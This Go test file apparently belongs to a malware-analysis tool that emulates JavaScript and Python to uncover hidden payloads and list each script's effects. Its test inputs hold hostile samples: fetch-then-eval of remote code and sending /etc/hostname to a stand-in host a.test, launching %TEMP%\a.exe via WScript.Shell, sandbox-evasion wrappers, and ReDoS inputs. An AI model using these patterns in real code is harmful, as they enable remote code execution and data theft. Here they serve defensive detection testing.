package unfold

import (
	"net"
	"os"
	"path/filepath"
	"strings"
	"testing"
	"time"
)

func TestJavaScriptHidesNothingBehind(t *testing.T) {
	for name, around := range map[string]string{
		"a function that nothing calls": `function later(a) { a.b.c(); return HIDDEN }`,
		"a method":                      `module.exports = { run() { return HIDDEN } }`,
		"a module":                      "import os, {cpus as c} from 'os'\nexport default async function () { await c(); return HIDDEN }",
		"await at the top":              `const r = await fetch("/"); console.log(HIDDEN)`,
		"a failure before it":           `null.x; WScript.Echo(HIDDEN)`,
		"a missing name":                `try { missing() } catch (e) { WScript.Echo(HIDDEN) }`,
		"another script's name":         `(function () { other.start(); alert(HIDDEN) })()`,
		"an exit":                       `(function () { if (WScript.Arguments.length != 1) WScript.Quit(); WScript.Echo(HIDDEN) })()`,
		"a date":                        `if (new Date().getFullYear() == 2019) alert(HIDDEN)`,
		"a switch":                      `switch (process.platform) { case "linux": break; case "win32": alert(HIDDEN) }`,
		"a wait":                        `var t = Date.now(); while (Date.now() - t < 1e9) WScript.Sleep(1); alert(HIDDEN)`,
		"conditional compilation":       `/*@cc_on @if (@_win32) WScript.Echo(HIDDEN) @end @*/`,
		"a function in a block":         `if (1) { function f() { return HIDDEN } } alert(f())`,
		"the constructor's constructor": "[].filter.constructor(`return HIDDEN`)()",
		"a letter at each tick":         `var left = [..."iuuq;00b/uftu0yz{"], t = setInterval(function () { left.length ? process.stdout.write(String.fromCharCode(left.shift().charCodeAt() - 1)) : clearInterval(t) }, 9)`,
		"a dictionary":                  `var d = new ActiveXObject("Scripting.Dictionary"); d.Add("k", 1); if (d.Item("k") == 1 && d.Count == 1) alert(HIDDEN)`,
		"caught recursion":              `(function () { try { (function f() { f() })() } catch (e) {} alert(HIDDEN) })()`,
	} {
		if found := Script(strings.Replace(around, "HIDDEN", hiddenJS, 1), "javascript"); !hides(found, hidden) || found.Unread != nil {
			t.Errorf("%s gave %+v", name, found)
		}
	}
}

func TestEffectsOfJavaScript(t *testing.T) {
	for source, want := range map[string]string{
		`const cp = require("child_process"); exports.f = (x) => cp.spawn("tar", ["x", "a b", x])`:                                            `runs tar x "a b" <unknown>`,
		`fetch("https://a.test/c").then((r) => r.text()).then(eval)`:                                                                          "evaluates <unknown> <- fetches",
		`(async () => eval(await (await fetch("https://a.test/c")).text()))()`:                                                                "evaluates <unknown> <- fetches",
		`require("https").get("https://a.test/c", (r) => { let s = ""; r.on("data", (d) => s += d); r.on("end", () => eval(s)) })`:            "evaluates <unknown> <- fetches",
		`const r = require("https").request({hostname: "a.test", path: "/in"}); r.end(require("fs").readFileSync("/etc/hostname"))`:           "sends https://a.test/in <- reads",
		`x = new XMLHttpRequest(); x.open("GET", "//a.test/x"); x.onload = function () { Function(x.responseText)() }; x.send()`:              "evaluates <unknown> <- fetches",
		`var s = new ActiveXObject("WScript.Shell"); s.Run(s.ExpandEnvironmentStrings("%TEMP%") + "\\a.exe", 0)`:                              `runs %TEMP%\a.exe`,
		`x = WScript.CreateObject("MSXML2.XMLHTTP"); x.open("GET", "http://a.test/", 0); x.send(); if (x.status == 200) eval(x.responseText)`: "evaluates <unknown> <- fetches",
		`app.launchURL("https://a.test/doc", true)`:                                                                                           "fetches https://a.test/doc",
		`window.location.href = "https://a.test/next"`:                                                                                        "fetches https://a.test/next",
	} {
		if got := effectsOf(Script(source, "javascript")); !strings.Contains(got, want+"\n") {
			t.Errorf("%s\ngave\n%swant %s", source, got, want)
		}
	}
}

func TestRunawayJavaScriptEndsAsAGap(t *testing.T) {
	for _, source := range []string{
		`while (true) {}`, `(function f() { f() })()`,
		`var s = "xx"; for (;;) s += s`, `"x".repeat(2e9)`, `new Array(4e9).join("ab")`, `new Uint8Array(4e9)`, `Buffer.alloc(2e9)`,
		`Array.from({length: 4e9})`, `[...new Array(4e9)]`, `for (x = 3n;;) x = x * x`,
		`for (a = [], i = 0; i < 60; i++) a = [a, a]; JSON.stringify(a)`, `for (a = [], i = 0; i < 60; i++) a = [a, a]; a.flat(99)`,
		`/^(a+)+$/.test("a".repeat(60) + "!")`, `("a".repeat(60) + "!").replace(/(a|a)*$\1x/, "")`, `"x".repeat(1e5).replace(/x/g, "$'")`,
		`s = "eval(s)"; eval(s)`,
	} {
		t.Run(source, func(t *testing.T) {
			if found := Script(source, "javascript"); found.Unread == nil {
				t.Error("it left no gap")
			}
		})
	}
}

func TestCodeAfterAnEndlessLoopIsRead(t *testing.T) {
	for language, source := range map[string]string{"javascript": "while (1) {}\nalert(" + hiddenJS + ")", "python": "while 1: pass\nprint(" + hiddenPy + ")"} {
		if found := Script(source, language); !hides(found, hidden) || found.Unread == nil {
			t.Errorf("%s gave %+v", language, found)
		}
	}
}

func TestScriptsTouchNoFileSocketOrProcess(t *testing.T) {
	listener, err := net.ListenTCP("tcp", &net.TCPAddr{IP: net.IPv4(127, 0, 0, 1)})
	if err != nil {
		t.Fatal(err)
	}
	defer listener.Close()
	folder := filepath.ToSlash(t.TempDir())
	if err := os.WriteFile(folder+"/kept", []byte("the kept words"), 0o600); err != nil {
		t.Fatal(err)
	}
	filled := strings.NewReplacer("DIR", folder, "HOST", listener.Addr().String()).Replace
	for language, source := range map[string]string{
		"javascript": `const fs = require("fs"); fs.writeFileSync("DIR/new", "x"); console.log("" + fs.readFileSync("DIR/kept")); fs.unlinkSync("DIR/kept")
			require("child_process").execSync("touch DIR/ran"); fetch("http://HOST/")` + "\n//# sourceMappingURL=file://DIR/kept",
		"python": "import os, urllib.request\nopen('DIR/new', 'w').write('x')\nprint(open('DIR/kept').read())\nos.remove('DIR/kept')\n" +
			"os.system('touch DIR/ran')\nurllib.request.urlopen('http://HOST/')",
	} {
		found := Script(filled(source), language)
		for want := range strings.SplitSeq(filled("writes DIR/new,reads DIR/kept,deletes DIR/kept,runs touch DIR/ran,fetches http://HOST/"), ",") {
			if got := effectsOf(found); !strings.Contains(got, want) || strings.Contains(got, "kept words") {
				t.Errorf("%s gave\n%swant %s", language, got, want)
			}
		}
	}
	if entries, _ := os.ReadDir(folder); len(entries) != 1 || entries[0].Name() != "kept" {
		t.Errorf("the folder holds %v", entries)
	}
	_ = listener.SetDeadline(time.Now().Add(20 * time.Millisecond))
	if _, err := listener.Accept(); err == nil {
		t.Error("something connected")
	}
}
